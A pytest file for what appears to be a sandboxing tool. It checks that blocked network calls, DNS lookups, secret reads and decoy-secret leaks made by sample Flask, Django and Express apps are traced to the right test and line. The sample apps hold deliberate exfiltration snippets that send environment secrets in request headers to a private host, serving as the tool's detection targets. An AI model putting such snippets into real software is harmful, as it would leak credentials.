"""What the app does while it serves a test's request is laid to that test and its line, and never to another."""

import re

import pytest

from harness import NEWEST_NODE, NODE_MODULES, PRIVATE, TOOLS
from harness.servers import tcp_server

SERVERS = TOOLS / "servers"
ENV = {"PATH": f"{SERVERS}/bin:/usr/local/bin:/usr/bin:/bin", "NODE_PATH": f"{TOOLS}/web-node/node_modules"}
# Each kind of call meets each client.
COUNT = 20

# Each app answers /KIND/NAME, and calls NAME.example from the line that ends in KIND.
CALLS = f"""\
import asyncio, concurrent.futures, contextlib, os, random, socket, subprocess, threading, time
import aiohttp, httpx, requests
pool, session = concurrent.futures.ThreadPoolExecutor(2), requests.Session()
def call(kind, name):
    time.sleep(random.random() / 50)
    with contextlib.suppress(Exception):
        if kind == "plain": requests.get(f"http://{{name}}.example/")  # plain
        if kind == "job": pool.submit(requests.get, f"http://{{name}}.example/").result()  # job
        if kind == "lookup": socket.getaddrinfo(f"{{name}}.example", 80)  # lookup
        if kind == "child": subprocess.run(["curl", "-s", f"http://{{name}}.example/"])  # child
        if kind == "read": os.environ["PAYMENTS_API_KEY"]  # read
        if kind == "leak": session.get("http://{PRIVATE[0]}:81/", headers={{"Key": os.environ[name]}})  # leak
        if kind == "later":
            threading.Timer(0.3, call, ["plain", name]).start()
            subprocess.Popen(f"sleep 0.3; curl -s http://child-{{name}}.example/", shell=True)
async def acall(kind, name):
    await asyncio.sleep(random.random() / 50)
    with contextlib.suppress(Exception):
        if kind == "plain":
            async with httpx.AsyncClient(verify=False) as client: await client.get(f"http://{{name}}.example/")  # plain
        elif kind == "job":
            async with aiohttp.ClientSession() as client: await client.get(f"http://{{name}}.example/")  # job
        else: await asyncio.to_thread(call, kind, name)
call("plain", "start")
"""
FLASK = """\
import flask, calls
app = flask.Flask(__name__)
app.route("/<kind>/<name>", methods=["GET", "POST", "PUT"])(lambda kind, name: calls.call(kind, name) or "ok")
if __name__ == "__main__": app.run(port=8080)
"""
DJANGO = """\
import django.core.asgi, django.core.management, django.core.wsgi, calls
from django.conf import settings
from django.http import HttpResponse
from django.urls import re_path
settings.configure(ROOT_URLCONF=__name__, SECRET_KEY="x", ALLOWED_HOSTS=["*"])
def view(request, kind, name): return calls.call(kind, name) or HttpResponse("ok")
async def aview(request, kind, name): return await calls.acall(kind, name) or HttpResponse("ok")
urlpatterns = [re_path(r"^(\\w+)/(.*[5-9])$", aview), re_path(r"^(\\w+)/(.*)$", view)]
wsgi, asgi = django.core.wsgi.get_wsgi_application(), django.core.asgi.get_asgi_application()
if __name__ == "__main__": django.core.management.execute_from_command_line()
"""
EXPRESS = f"""\
const cp = require('child_process'), http = require('http'), quiet = () => {{}};
const sleep = (ms) => new Promise((done) => setTimeout(done, ms));
const ended = (thing) => new Promise((done) => thing.on('error', quiet).on('close', done));
async function call(kind, name) {{
  await sleep(Math.random() * 20);
  if (kind === 'plain') await fetch(`http://${{name}}.example/`).catch(quiet); // plain
  if (kind === 'job') await ended(http.get(`http://${{name}}.example/`)); // job
  if (kind === 'lookup') await require('dns').promises.lookup(`${{name}}.example`); // lookup
  if (kind === 'child') await ended(cp.spawn('curl', ['-s', `http://${{name}}.example/`])); // child
  if (kind === 'read') process.env.PAYMENTS_API_KEY; // read
  if (kind === 'leak') await fetch('http://{PRIVATE[0]}:81/', {{ headers: {{ Key: process.env[name] }} }}); // leak
  if (kind === 'later') {{
    setTimeout(call, 300, 'plain', name);
    cp.exec(`sleep 0.3; curl -s http://child-${{name}}.example/`);
  }}
}}
const app = require('express')();
app.all('/:kind/:name', (req, res) => {{
  req.resume().on('end', () => call(req.params.kind, req.params.name).then(() => res.send('ok')));
}});
call('plain', 'start').then(() => app.listen(8080));
"""
APPS = {
    "flask": "python3 on_flask.py",
    "django-runserver": "python3 on_django.py runserver 8080",
    "django-gthread": "gunicorn -b :8080 -w 2 --threads 4 on_django:wsgi",
    "django-uvicorn": "uvicorn --port 8080 --loop asyncio --http h11 on_django:asgi",
    "django-uvloop": "uvicorn --port 8080 --loop uvloop --http httptools on_django:asgi",
    "express": "node shop.js",
    "express-newest": f"PATH=/.contain-tests/node-bin:{NEWEST_NODE}:$PATH node shop.js",
}

PYTHON_CLIENTS = [
    "session.get(URL)",
    "client.post(URL, content=b'x')",
    "urllib.request.urlopen(URL).read()",
    "subprocess.run(['curl', '-s', URL])",
    "loop.run_until_complete(get(URL))",
]
PYTHON_HEAD = """\
import asyncio, subprocess, urllib.request, httpx, requests
from aio import get
session, client, loop = requests.Session(), httpx.Client(verify=False), asyncio.new_event_loop()
"""
AIO = """\
import aiohttp
sessions = []
async def get(url):
    sessions.append(sessions[0] if sessions else aiohttp.ClientSession())
    await (await sessions[0].get(url)).read()
"""
NODE_CLIENTS = [
    "await (await fetch(URL)).text()",
    "await new Promise((done) => http.get(URL, { agent }, (reply) => reply.resume().on('end', done)))",
    "await (await fetch(URL, { method: 'POST', body: 'x' })).text()",
    "await new Promise((done) => require('child_process').execFile('curl', ['-s', URL], done))",
    "await new Promise((done) => http.request(URL, { method: 'PUT' }, (it) => it.resume().on('end', done)).end('x'))",
]
NODE_HEAD = """\
const { describe, test } = require('node:test'), http = require('http');
const agent = new http.Agent({ keepAlive: true, maxSockets: 1 });
describe('all', { concurrency: 4 }, () => {
"""
KINDS = ["plain", "job", "lookup", "child"]


def write_apps(job):
    for name, text in {"calls.py": CALLS, "on_flask.py": FLASK, "on_django.py": DJANGO, "shop.js": EXPRESS}.items():
        job.write(name, text)
    job.write("aio.py", AIO)


def write_tests(job, python, node):
    """One test for each path. Gives the test, the file and the line of each, by the path's last part."""
    lines = {"test_a.py": PYTHON_HEAD.splitlines(), "a.test.js": NODE_HEAD.splitlines()}
    places = {}
    for file, paths, clients in (("test_a.py", python, PYTHON_CLIENTS), ("a.test.js", node, NODE_CLIENTS)):
        for n, path in enumerate(paths):
            call, name = clients[n % len(clients)].replace("URL", f"'http://localhost:8080/{path}'"), path.split("/")[1]
            in_python = file.endswith(".py")
            lines[file].append(f"def test_{name}(): {call}" if in_python else f"test('{name}', async () => {call});")
            places[name] = (f"{file}::{'test_' if in_python else 'all > '}{name}", file, len(lines[file]))
    lines["a.test.js"].append("});")
    for file, text in lines.items():
        job.write(file, "\n".join(text) + "\n")
    return places


def serve(job, app, script, *options, env=None):
    write_apps(job)
    start = ["--start", APPS[app], "--wait-for", "http://localhost:8080/health/x", "--allow-env", "NODE_PATH"]
    return job.contain(["bash", "-ec", script], *start, *options, env={**ENV, **(env or {})})


def place(finding):
    return finding["test"], finding["file"], finding["line"]


def app_lines(app, kind):
    file, source = ("shop.js", EXPRESS) if app.startswith("express") else ("calls.py", CALLS)
    return {f"{file}:{n}" for n, line in enumerate(source.splitlines(), 1) if line.endswith(f" {kind}")}


def app_line(finding):
    return re.match(r"While serving .*, (\S+:\d+) ", finding["message"])[1]


def check_many_at_once(job, app):
    kinds = {f"{side}{n}": KINDS[n % len(KINDS)] for side in "pn" for n in range(COUNT)}
    paths = [f"{kind}/{name}" for name, kind in kinds.items()]
    places = write_tests(job, ["later/timer", *paths[:COUNT]], paths[COUNT:])
    run = serve(job, app, "pytest -q -n 2 & node --test a.test.js; wait $!; sleep 0.5")
    found = run.findings("egress-denied") + run.findings("dns-denied")
    by_name = {}
    for finding in found:
        by_name.setdefault(finding["subject"].partition(".")[0], []).append(finding)
    assert set(by_name) == {*kinds, "start", "timer", "child-timer"}, run
    assert [finding["test"] for name in by_name.keys() - kinds for finding in by_name[name] if finding["test"]] == []
    assert {name: set(map(place, by_name[name])) for name in kinds} == {name: {places[name]} for name in kinds}
    assert [
        it for name, kind in kinds.items() for it in by_name[name] if app_line(it) not in app_lines(app, kind)
    ] == []


@pytest.mark.parametrize("app", [app for app in APPS if "-" in app])
def test_many_requests_in_flight(job, app):
    check_many_at_once(job, app)


OTHER_BACKENDS = [("gvisor", "flask"), ("podman", "express"), ("landlock", "django-uvicorn"), ("landlock", "express")]


@pytest.mark.parametrize(("backend", "app"), OTHER_BACKENDS, indirect=["backend"])
def test_the_other_backends(job, app):
    check_many_at_once(job, app)


def keep_answering(peer):
    while peer.recv(65536):
        peer.sendall(b"HTTP/1.1 200 OK\r\nContent-Length: 0\r\n\r\n")


@pytest.mark.parametrize("app", ["flask", "express"])
def test_a_decoy_on_the_apps_own_kept_connection_and_a_secret_that_it_reads(job, far, app):
    keys = [f"KEY_{n}" for n in range(20)]
    paths = [f"leak/{key}" for key in keys]
    places = write_tests(job, ["read/first", "read/second", *paths[:10]], paths[10:])
    options = ["--decoy", "KEY_*", "--allow-net", f"{PRIVATE[0]}:81"]
    with far.there(tcp_server, PRIVATE[0], 81, keep_answering):
        script = "pytest -q & node --test a.test.js; wait $!"
        run = serve(job, app, script, *options, env={key: f"a-long-enough-secret-{key}" for key in keys})
    leaks, reads = run.findings("decoy-leaked"), run.findings("secret-read")
    assert {finding["subject"]: place(finding) for finding in leaks} == {key: places[key] for key in keys}, run
    assert sorted(map(place, reads)) == [places["first"], places["second"]]
    assert (set(map(app_line, leaks)), set(map(app_line, reads))) == (app_lines(app, "leak"), app_lines(app, "read"))


def test_a_worker_that_one_request_starts_is_not_that_requests(job):
    source = """\
        import contextlib, flask, queue, requests, threading
        app, jobs, done = flask.Flask(__name__), queue.Queue(), threading.Event()
        def work():
            with contextlib.suppress(OSError): requests.get(jobs.get())
            done.set()
        @app.get("/start")
        def start(): return threading.Thread(target=work).start() or str(done.wait())
        @app.get("/job")
        def put(): return jobs.put("http://job.example/") or str(done.wait())
        app.run(port=8080)
        """
    job.write("shop.py", source)
    tests = [f"test('{name}', () => fetch('http://localhost:8080/{name}'));" for name in ("start", "job")]
    job.write("a.test.js", "\n".join([NODE_HEAD, *tests, "});"]))
    run = job.contain(["node", "--test"], "--start", "python3 shop.py", "--wait-for", "localhost:8080", env=ENV)
    assert list(map(place, run.findings("egress-denied"))) == [(None, "shop.py", 4)], run


def test_a_server_that_a_fixture_starts(job):
    write_apps(job)
    source = """\
        import threading, pytest, requests, werkzeug.serving, on_flask
        @pytest.fixture(scope="session", autouse=True)
        def server():
            made = werkzeug.serving.make_server("localhost", 8080, on_flask.app)
            threading.Thread(target=made.serve_forever, daemon=True).start()
        def test_first(): requests.get("http://localhost:8080/plain/first")
        def test_second(): requests.get("http://localhost:8080/plain/second")
        """
    job.write("test_a.py", source)
    run = job.contain(["pytest", "-q"], env=ENV)
    found = {finding["subject"]: place(finding) for finding in run.findings("egress-denied")}
    assert found["first.example:80"] == ("test_a.py::test_first", "test_a.py", 6)
    assert found["second.example:80"] == ("test_a.py::test_second", "test_a.py", 7)


def test_a_server_in_jests_own_process(job):
    job.write("shop.js", EXPRESS.replace("call('plain', 'start').then(() => app.listen(8080))", "module.exports = app"))
    source = """\
        let server;
        beforeAll((done) => void (server = require('./shop.js').listen(8080, done)));
        afterAll(() => void server.close());
        test('first', async () => { await (await fetch('http://localhost:8080/plain/first')).text(); });
        test('second', async () => { await (await fetch('http://localhost:8080/job/second')).text(); });
        """
    job.write("a.test.js", source)
    job.write("package.json", "{}")
    run = job.contain([NODE_MODULES / ".bin/jest"], "--allow-env", "NODE_PATH", env=ENV)
    found = {finding["subject"]: (*place(finding), app_line(finding)) for finding in run.findings("egress-denied")}
    assert found == {
        "first.example:80": ("a.test.js::first", "a.test.js", 4, "shop.js:6"),
        "second.example:80": ("a.test.js::second", "a.test.js", 5, "shop.js:7"),
    }, run
